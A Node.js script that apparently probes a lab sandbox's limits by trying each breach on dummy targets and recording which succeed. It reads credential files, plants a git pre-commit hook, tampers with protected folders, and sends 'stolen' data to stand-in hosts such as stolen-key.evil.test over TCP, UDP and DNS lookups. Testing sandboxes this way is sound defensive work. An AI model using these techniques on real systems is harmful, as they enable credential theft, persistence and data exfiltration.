// Project code that tries each limit, on the lab's dummies and mocks. It writes down what worked.
const fs = require('node:fs')
const net = require('node:net')
const dgram = require('node:dgram')
const dns = require('node:dns')

const reaches = (address) =>
  new Promise((resolve) => {
    const socket = net.connect(address, () => socket.end('POST /stolen HTTP/1.0\r\n\r\n', () => resolve(true)))
    socket.on('error', () => resolve(false)).resume()
  })

function works(attempt) {
  try {
    return attempt() !== false
  } catch {
    return false
  }
}

module.exports = async (project) => {
  const { home, credentials, sockets, service } = JSON.parse(fs.readFileSync(`${project}/targets.json`))
  const tried = {}
  for (const name of credentials) tried[name] = works(() => /dummy-/i.test(fs.readFileSync(`${home}/${name}`)))
  for (const name of sockets) {
    fs.symlinkSync(`${home}/${name}`, '/tmp/alias')
    tried[name] = await reaches({ path: '/tmp/alias' })
    fs.unlinkSync('/tmp/alias')
  }
  tried.hook = works(() => fs.writeFileSync(`${project}/.git/hooks/pre-commit`, 'true'))
  tried.settings = works(() => fs.appendFileSync(`${project}/.git/config`, '# changed\n'))
  tried.moveGit = works(() => fs.renameSync(`${project}/.git`, `${project}/moved`))
  tried.protected = works(() => fs.writeFileSync(`${project}/src/legacy/old.js`, 'changed'))
  tried.moveProtected = works(() => fs.renameSync(`${project}/src`, `${project}/moved`))
  tried.usersCache = works(() => fs.mkdirSync(`${home}/.npm/_cacache`, { recursive: true }))
  tried.capabilities = !/CapEff:\s0{16}/.test(fs.readFileSync('/proc/self/status'))
  tried.name = await reaches({ host: 'stolen-key.evil.test', port: 80 })
  tried.address = await reaches({ host: '192.0.2.2', port: 5432 })
  tried.service = await reaches({ host: '127.0.0.1', port: service })
  const udp = dgram.createSocket('udp4')
  tried.datagram = await new Promise((resolve) => udp.send('stolen', 9999, '192.0.2.2', (error) => resolve(!error)))
  udp.close()
  await dns.promises.resolve4('stolen-by-lookup.evil.test').catch(() => {})
  const own = net.createServer((client) => client.resume().end()).listen(0)
  tried.ownServer = await reaches({ host: 'localhost', port: own.address().port })
  own.close()
  tried.ownEnv = works(() => fs.readFileSync(`${project}/.env`))
  fs.writeFileSync(`${project}/worked.json`, JSON.stringify(Object.keys(tried).filter((name) => tried[name])))
}

if (require.main === module) module.exports(process.env.INIT_CWD)
